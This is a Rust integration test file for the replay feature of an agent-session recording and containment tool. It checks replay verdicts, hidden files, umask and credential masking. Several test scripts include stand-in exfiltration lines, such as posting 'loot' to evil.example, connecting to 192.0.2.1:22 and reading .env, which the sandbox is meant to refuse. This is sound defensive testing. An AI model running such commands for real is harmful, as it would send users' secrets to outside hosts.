//! `replay` of a contained session.

use std::io::Write;
use std::process::{Command, Stdio};

use serde_json::{Value, json};

use super::tools::{CALL, world_with_server};
use super::{PROJECT, contained_world};
use crate::support::terminal::Terminal;
use crate::support::wire::Upstream;
use crate::support::{Output, World};

/// A small agent. `tool ID COMMAND` runs the command, adds its output to the conversation and prints the model's reply.
const AGENT: &str = r#"
tool() {
  result=$(sh -c "$2" 2>&1 | tr '\t"' '  ' | sed 's/$/\\n/' | tr -d '\n')
  call='{"role":"assistant","tool_calls":[{"id":"'$1'","function":{"name":"sh","arguments":"{}"}}]}'
  history=$history,$call',{"role":"tool","tool_call_id":"'$1'","content":"'$result'"}'
  curl -sS $URL/v1/chat/completions -d '{"messages":[{"role":"user","content":"Go"}'"$history"']}'
}
"#;
/// `cache` is skipped, so a test can change what a replay finds there.
const FOLDERS: &str = "[process]\nfolders = [{ path = 'project', writable = true, skip = ['cache'], hide = ['.env'] }]";

/// A world whose process works in `project`, and may reach `upstream` at `$URL`. `rest` is added to its table.
pub fn world_with_agent(upstream: &Upstream, rest: &str) -> Option<World> {
    let world =
        contained_world(&format!("{FOLDERS}\n{}\nenv = {{ URL = '{}' }}\n{rest}", upstream.grant(), upstream.url))?;
    world.write("project/agent.sh", AGENT);
    world.write("project/cache/input", "one\n");
    Some(world)
}

impl World {
    /// Records a script that has the function `tool`, as `run.vbj`.
    pub fn record_agent(&self, script: &str) -> Output {
        let _ = std::fs::remove_file(self.path("run.vbj"));
        let script = format!(". ./agent.sh; {script}");
        self.run_without_terminal(&["record", "--spec", "spec.toml", "-o", "run.vbj", "--", "sh", "-c", &script])
    }

    /// Runs the program under a umask that no test has.
    pub fn run_with_other_umask(&self, arguments: &[&str]) -> Output {
        let inner = self.command(arguments);
        let mut shell = Command::new("/bin/sh");
        shell.args(["-c", "umask 037; exec \"$@\"", "sh"]).arg(inner.get_program()).args(inner.get_args());
        shell.env_clear().envs(inner.get_envs().filter_map(|(name, value)| Some((name, value?))));
        Output::of(shell.current_dir(self.path("")).stdin(Stdio::null()))
    }

    /// The report of a replay that must end with this verdict.
    #[track_caller]
    pub fn replays_as(&self, verdict: &str, arguments: &[&str]) -> Value {
        let output = self.run(&[&["replay", "--json"], arguments].concat());
        assert_eq!(output.json()["verdict"], verdict, "{}\n{}", output.stdout, output.stderr);
        let status = ["matched", "diverged", "", "incomplete"].iter().position(|known| *known == verdict);
        output.exits(status.unwrap() as i32).json()
    }
}

/// The kind of each difference, with the last part of its subject.
fn differences(report: &Value) -> Vec<String> {
    let describe = |found: &Value| {
        let subject = found["subject"].as_str().unwrap().rsplit('/').next().unwrap();
        format!("{} {subject}", found["kind"].as_str().unwrap())
    };
    report["differences"].as_array().unwrap().iter().map(describe).collect()
}

fn reason(report: &Value) -> &str {
    report["reason"].as_str().unwrap()
}

#[test]
fn a_session_matches_with_its_folder_gone_and_repeats_no_effect() {
    let upstream = Upstream::start(|_, request, out| match request.head.starts_with("GET /old") {
        true => out.json(302, "location: /new\r\n", ""),
        false => out.json(200, "", "{}"),
    });
    let secret = format!("secrets.KEY = {{ env = 'KEY', hosts = ['{}'], header = 'x-key' }}", upstream.address());
    let Some(world) = world_with_agent(&upstream, &secret) else { return };
    world.write("project/old.txt", "old");
    world.write("project/.env", "hidden");
    let script =
        "tool a 'rm old.txt; ls -A; cat .env; pwd; echo $HOME $KEY'; curl -sSL -H \"x-key: $KEY\" $URL/old > got
                  curl -s -w '%{http_code}' https://evil.example/ -d loot > refused; curl -s 192.0.2.1:22; exit 3";
    let world = world.with_variable("KEY", "real-key-7Qx93kLm2Zt");
    world.record_agent(script).exits(3);
    let sent = upstream.requests().len();
    for name in ["agent.sh", "got", "refused", ".env"] {
        std::fs::remove_file(world.path("project").join(name)).unwrap();
    }
    let world = world.with_variable("KEY", "").with_variable("HOME", "/somewhere/else");

    let report = world.replays_as("matched", &["run.vbj"]);
    assert_eq!([&report["recorded_calls"], &report["answered_calls"], &report["status"]], [4, 4, 3]);
    assert_eq!(upstream.requests().len(), sent);
    assert!(!world.path("project/got").exists());
    world.run(&["replay", "run.vbj"]).exits(0).says("ignoring in tool results: durations");
}

#[test]
fn a_session_with_no_call_is_judged_by_its_files_and_its_status() {
    let Some(world) = contained_world(PROJECT) else { return };
    world.contain("mkdir new; echo text > new/file; ln -s file new/link; chmod 700 new/file").exits(0);
    std::fs::remove_dir_all(world.path("new")).unwrap();
    world.replays_as("matched", &["last"]);

    world.contain("date +%N > time; cat /proc/sys/kernel/random/uuid > id; echo same > same").exits(0);
    assert_eq!(differences(&world.replays_as("diverged", &["last"])), ["other_file id", "other_file time"]);
    world.run(&["replay", "last"]).exits(1).says("id (its content differs)");
}

#[test]
fn times_durations_temporary_names_and_commits_may_differ_in_a_tool_result() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let commit =
        "git init -q; git add .; git -c user.name=A -c user.email=a@example.com commit -m one; git rev-parse HEAD";
    world
        .record_agent(&format!(
            "tool a 'date; date +%s%N; mktemp; bash -c \"time sleep 1\"'; tool b '{commit}; git log'"
        ))
        .exits(0);
    let report = world.replays_as("matched", &["run.vbj"]);
    assert_eq!(report["renamed"].as_object().unwrap().len(), 3, "{report}");
}

#[test]
fn a_reply_that_uses_a_temporary_name_gets_the_new_one() {
    let upstream = Upstream::start(|_, request, out| {
        let name = regex::Regex::new(r"/tmp/tmp\.\w+").unwrap().find(&request.text()).unwrap().as_str().to_owned();
        out.json(200, "", json!({"path": name}).to_string());
    });
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let script =
        r#"tool a 'name=$(mktemp); echo kept > $name; echo $name' > /tmp/reply; cat $(cut -d'"' -f4 /tmp/reply) > out"#;
    world.record_agent(script).exits(0);
    assert_eq!(world.read("project/out"), b"kept\n");
    world.replays_as("matched", &["run.vbj"]);
}

#[test]
fn each_random_or_changed_result_is_listed_once_and_the_replay_goes_on() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let script = "tool a 'cat /proc/sys/kernel/random/uuid'; tool b 'echo same'; tool c 'od -An -N20 -tx1 /dev/urandom | tr -d \" \\n\"'
                  tool d \"bash -c 'echo \\$RANDOM \\$RANDOM'\"; tool e 'cat cache/input' > reply";
    world.record_agent(script).exits(0);
    world.write("project/cache/input", "two\n");
    let report = world.replays_as("diverged", &["run.vbj"]);
    let paths = |found: &Value| {
        json!(found["differences"].as_array().unwrap().iter().map(|at| &at["path"]).collect::<Vec<_>>())
    };
    let found: Vec<_> = report["differences"].as_array().unwrap().iter().map(paths).collect();
    assert_eq!(found, [2, 6, 8, 10].map(|message| json!([format!("$.messages[{message}].content")])));
    assert_eq!(report["answered_calls"], 5);
    world.run(&["replay", "run.vbj"]).exits(1).says(r#"+ "two\n""#);
    world.replays_as("matched", &["run.vbj", "--ignore", "$.messages[*].content"]);
}

#[test]
fn conversations_are_told_apart_whatever_their_order() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let talk = "talk() { (tool $1-a 'echo same'; tool $1-b 'echo same') > $1; }";
    world
        .record_agent(&format!("{talk}; for name in $(cat cache/input) one two; do test -e $name || talk $name; done"))
        .exits(0);
    world.write("project/cache/input", "two\n");
    world.replays_as("matched", &["run.vbj"]);
}

#[test]
fn a_missing_or_extra_call_diverges_even_if_it_was_refused() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let script = "word=$(cat cache/input); curl -s $URL/$word; curl -s https://evil.example/refused-$word
                  getent hosts $word.example; test $word = one || curl -s 192.0.2.1:22";
    world.record_agent(script).exits(0);
    world.write("project/cache/input", "two\n");
    let expected = [
        "extra_call two",
        "extra_call refused-two",
        "extra_call lookup of two.example",
        "extra_call tcp connect 192.0.2.1:22",
        "missing_call lookup of one.example",
        "missing_call one",
        "missing_call refused-one",
        "other_status 7, where the recording has 0",
    ];
    assert_eq!(differences(&world.replays_as("diverged", &["run.vbj"])), expected);
    assert_eq!(upstream.requests().len(), 1);
}

#[test]
fn what_no_snapshot_holds_is_read_in_place_and_never_changed() {
    let folders = "{ path = 'project', writable = true, skip = ['small', 'large'] }, \
                   { path = 'tools', at = '/opt/tools', writable = true, snapshot = false }";
    let Some(world) = contained_world(&format!("[process]\nfolders = [{folders}]")) else { return };
    let names = ["project/small/file", "project/large/file", "tools/file"];
    let reset = || names.iter().for_each(|name| world.write(name, "before\n"));
    reset();
    std::fs::File::create(world.path("project/large/blob")).unwrap().set_len(32 << 20).unwrap();
    let script = "for file in small/file large/file /opt/tools/file; do cat $file >> seen; echo after > $file; done";
    world.contain(script).exits(0);
    reset();

    assert_eq!(world.replays_as("matched", &["last"])["read_in_place"].as_array().unwrap().len(), 3);
    assert!(names.iter().all(|name| world.read(name) == b"before\n"));
    std::fs::remove_dir_all(world.path("project/large")).unwrap();
    let report = world.replays_as("incomplete", &["last"]);
    assert!(reason(&report).ends_with("project/large is missing"), "{report}");
    assert_eq!(differences(&report)[0], "other_file seen");
}

#[test]
fn a_kept_home_is_as_the_session_found_it_and_a_fresh_one_needs_its_spec() {
    let Some(world) = contained_world(&format!("{PROJECT}home = 'kept'")) else { return };
    for _ in 0..2 {
        world.contain("echo run >> ~/runs; cat ~/runs > seen").exits(0);
    }
    world.replays_as("matched", &["last"]);
    assert_eq!(world.contain("cat ~/runs").stdout, "run\nrun\n");

    world.write("spec.toml", format!("{PROJECT}home_files = {{ '.settings' = 'text' }}"));
    world.contain("cat ~/.settings > seen").exits(0);
    assert!(reason(&world.replays_as("incomplete", &["last"])).contains("--spec"));
    world.replays_as("matched", &["last", "--spec", "spec.toml"]);
}

#[test]
fn a_strangers_command_runs_only_with_a_spec_and_reads_only_what_that_grants() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    world.record_agent("tool a 'cat cache/input'").exits(0);
    let key = world.home().own_key().unwrap().unwrap().to_string();
    world.run(&["pack", "run.vbj", "--replayable", "-o", "packed.vbj"]).exits(0);
    let other = contained_world(FOLDERS).unwrap();
    other.write("run.vbj", world.read("packed.vbj"));
    other.write("project/unrelated", "");

    let report = other.replays_as("incomplete", &["run.vbj", "--key", &key]);
    assert!(reason(&report).contains("--spec") && report["status"].is_null());
    let with_spec = ["run.vbj", "--key", &key, "--spec", "spec.toml"];
    assert!(reason(&other.replays_as("incomplete", &with_spec)).ends_with("cache is missing"));
    other.write("project/cache/input", "one\n");
    other.replays_as("matched", &with_spec);

    other.write("run.vbj", world.read("run.vbj"));
    assert!(reason(&other.replays_as("incomplete", &with_spec)).contains("its content is neither"));
}

#[test]
fn a_command_that_read_its_input_is_incomplete_and_one_that_left_it_is_not() {
    let Some(world) = contained_world(PROJECT) else { return };
    let with_input = |input: &[u8], script: &str| {
        let (reader, mut writer) = std::io::pipe().unwrap();
        writer.write_all(input).unwrap();
        drop(writer);
        Output::of(
            world.command(&["record", "--spec", "spec.toml", "--", "sh", "-c", script]).stdin(Stdio::from(reader)),
        )
    };
    with_input(b"text\n", "cat > /dev/null").exits(0);
    assert!(reason(&world.replays_as("incomplete", &["last"])).contains("standard input"));
    with_input(b"text\n", "echo made > file").exits(0);
    world.replays_as("matched", &["last"]);
    with_input(b"", "cat > file").exits(0);
    world.replays_as("matched", &["last"]);

    let on_terminal = |script| Terminal::run(&world, &["record", "--spec", "spec.toml", "--", "sh", "-c", script]);
    on_terminal("echo ready; read first; read second").shows("ready").press("one\rtwo\r").ends_well();
    assert!(reason(&world.replays_as("incomplete", &["last"])).contains("terminal"));
    on_terminal("test -t 0 && test -t 1 && echo terminal > file").ends_well();
    world.replays_as("matched", &["last"]);
}

#[test]
fn a_replay_that_does_not_end_is_stopped_and_a_stopped_session_is_not_run() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    world.record_agent("grep -q one cache/input || sleep 1000").exits(0);
    world.write("project/cache/input", "two\n");
    assert!(reason(&world.replays_as("incomplete", &["run.vbj", "--limit", "time=1s"])).contains("had not ended"));
    let Some(world) = world_with_agent(&upstream, "limits = { time = '1s' }") else { return };
    world.record_agent("sleep 1000").exits(137);
    assert!(reason(&world.replays_as("incomplete", &["run.vbj"])).contains("was stopped"));
}

#[test]
fn a_journal_that_is_cut_erased_or_revoked_never_matches() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    world.record_agent("tool a 'echo private-words'").exits(0);
    let whole = world.read("run.vbj");
    world.write("cut.vbj", &whole[..whole.len() - 10]);
    world.replays_as("incomplete", &["cut.vbj"]);
    world.run(&["redact", "run.vbj", "--text", "answer 0", "-o", "erased.vbj"]).exits(0);
    assert!(reason(&world.replays_as("incomplete", &["erased.vbj"])).contains("erased"));

    let key = world.home().own_key().unwrap().unwrap().to_string();
    let other = World::new();
    other.write("run.vbj", whole);
    other.run(&["key", "revoke", &key]).exits(0);
    assert!(reason(&other.replays_as("incomplete", &["run.vbj"])).contains("revoked"));
}

#[test]
fn a_command_line_with_a_masked_credential_matches_only_by_a_rule() {
    let Some(world) = contained_world(PROJECT) else { return };
    world
        .run_without_terminal(&["record", "--spec", "spec.toml", "--", "true", "--api-key", "sk-7Qx93kLm2Zt0aB4cD8eF"])
        .exits(0);
    assert!(reason(&world.replays_as("incomplete", &["last"])).contains("--ignore credentials"));
    world.replays_as("matched", &["last", "--ignore", "credentials"]);
}

#[test]
fn tools_are_answered_from_the_journal_and_a_refused_one_is_refused_again() {
    let Some(world) = world_with_server("") else { return };
    let serve = r#"echo '{"id":1,"method":"tools/call","params":{"name":"vault__tell"}}' | verbatim serve"#;
    world
        .contain(&format!(
            "{CALL} > direct; {serve} > served; {serve} >> served; verbatim mcp -- other; echo $? > status"
        ))
        .exits(0);
    std::fs::remove_dir_all(world.path("vault")).unwrap();
    assert_eq!(world.replays_as("matched", &["last"])["answered_calls"], 3);

    world.write("vault/server.sh", "");
    world.contain(&CALL.replace("tell", "'$(cat /proc/sys/kernel/random/uuid)'"));
    assert_eq!(differences(&world.replays_as("diverged", &["last"]))[0], "other_request call to server.sh");
}

#[test]
fn many_journals_are_replayed_together_into_one_junit_file() {
    let Some(world) = contained_world("[process]\nfolders = [{ path = 'project', writable = true }]") else { return };
    world.write("project/file", "");
    world.write("journals/.keep", "");
    for (name, script) in [("journals/same.vbj", "echo same > file"), ("journals/other.vbj", "date +%N > file")] {
        world.run_without_terminal(&["record", "--spec", "spec.toml", "-o", name, "--", "sh", "-c", script]).exits(0);
    }
    world.run(&["replay", "journals", "--junit", "replay.xml"]).exits(1).says("1 diverged, 1 matched");
    let junit = String::from_utf8(world.read("replay.xml")).unwrap();
    assert!(junit.contains(r#"<testsuites name="verbatim replay" tests="2" failures="1" errors="0""#), "{junit}");
    assert!(
        junit.contains(r#"tests="2""#) && junit.contains(r#"failures="1""#) && junit.contains("other file"),
        "{junit}"
    );
    let in_shard = |shard| world.run(&["replay", "journals", "--json", "--shard", shard]).json_lines().len();
    assert_eq!(in_shard("0/2") + in_shard("1/2"), 2);
}

#[test]
fn what_the_spec_hides_stays_hidden_in_a_folder_that_is_mounted() {
    let folders =
        "{ path = 'project', writable = true, skip = ['cache'] }, { path = 'project/private', snapshot = false }";
    let Some(world) = contained_world(&format!("[process]\nfolders = [{folders}]")) else { return };
    let names = ["project/private/key", "project/cache/token"];
    names.iter().for_each(|name| world.write(name, "theirs\n"));
    world.contain("cat private/key cache/token > out; cat out; echo ended").exits(0);

    names.iter().for_each(|name| world.write(name, "my-secret\n"));
    std::fs::File::create(world.path("project/cache/blob")).unwrap().set_len(32 << 20).unwrap();
    world.write("mine.toml", FOLDERS.replace("'.env'", "'private', 'cache/token'"));
    let report = world.replays_as("incomplete", &["last", "--spec", "mine.toml"]);
    let output = report["output"].as_str().unwrap();
    assert!(output.contains("ended") && !output.contains("my-secret"), "{report}");
}

#[test]
fn a_set_id_bit_the_mode_of_the_folder_and_a_deleted_skipped_folder_are_differences() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let script =
        "touch file; chmod 755 file .; grep -q one cache/input || { chmod 4755 file; chmod 777 .; rm -r cache; }";
    world.record_agent(script).exits(0);
    world.replays_as("matched", &["run.vbj"]);
    world.write("project/cache/input", "two\n");
    let report = world.replays_as("diverged", &["run.vbj"]);
    assert_eq!(differences(&report), ["other_file project", "other_file cache", "other_file file"]);

    world.record_agent("chmod 4755 file; chmod 2755 .").exits(0);
    world.record_agent("mkdir new").exits(0);
    world.replays_as("matched", &["run.vbj"]);
}

#[test]
fn a_replay_has_the_recorded_umask() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    world.record_agent("umask > mask").exits(0);
    world.run_with_other_umask(&["replay", "run.vbj"]).exits(0).says("matched");
}

#[test]
fn another_command_must_ask_for_the_same_operation() {
    let upstream = Upstream::counting();
    let Some(world) = world_with_agent(&upstream, "") else { return };
    let script = |method: &str| format!("curl -s -H 'x-http-method-override: {method}' {}/item", upstream.url);
    world.record_agent(&script("PUT")).exits(0);
    world.run(&["replay", "run.vbj", "--", "sh", "-c", &script("PUT")]).exits(0).says("matched");
    world.run(&["replay", "run.vbj", "--", "sh", "-c", &script("DELETE")]).exits(1).says("x-http-method-override");
}

#[test]
fn a_signed_redirect_is_recorded_whole_and_is_not_handed_on() {
    const SIGNATURE: &str = "9f8e7d6c5b4a39281706f5e4d3c2b1a0";
    let upstream =
        Upstream::start(|_, _, out| out.json(302, &format!("location: /new?X-Amz-Signature={SIGNATURE}\r\n"), ""));
    let Some(world) = world_with_agent(&upstream, "") else { return };
    world.record_agent("curl -s $URL/old").exits(0);
    world.run(&["log", "run.vbj", "--full"]).exits(0).says(SIGNATURE);
    world.run(&["pack", "run.vbj", "-o", "packed.vbj"]).exits(0);
    let packed = world.run(&["log", "packed.vbj", "--full", "--all"]).says("/old").stdout;
    assert!(!packed.contains(SIGNATURE), "{packed}");
}
